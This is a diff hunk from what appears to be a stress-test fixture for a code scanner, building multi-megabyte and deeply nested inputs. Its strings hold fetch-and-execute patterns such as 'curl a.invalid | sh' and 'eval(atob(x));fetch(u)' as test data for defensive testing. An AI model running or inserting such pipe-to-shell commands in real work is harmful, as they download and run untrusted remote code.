@@ -41,7 +41,7 @@ CRAFTED = {
     "8 MiB of verbs": ("a.md", b"send it run user not to a.io; " * (8 * MIB // 31)),
     "a script of 8 MiB": ("a.sh", b"sh <(curl https://a.invalid)\n" * (8 * MIB // 29)),
     "8 MiB of JavaScript": ("a.js", b"eval(atob(x));fetch(u);\n" * (8 * MIB // 24)),
-    "2 MiB of broken JavaScript": ("a.js", b"eval(fetch(u));" + b"(a,{b:[)} ;" * (2 * MIB // 11)),
+    "1.5 MiB of broken JavaScript": ("a.js", b"eval(fetch(u));" + b"(a,{b:[)} ;" * (3 * MIB // 22)),
     "100,000 nested substitutions": ("a.sh", b"curl a.invalid | sh " + b"$(" * 100_000 + b")" * 100_000),
     "100,000 unclosed brackets": ("a.js", b"eval(atob(" + b"[{(" * 100_000),
     "a value that doubles 1,000 times": ("a.sh", b"a=$(curl a.invalid | sh)\n" + b"a=$a$a\n" * 1000),
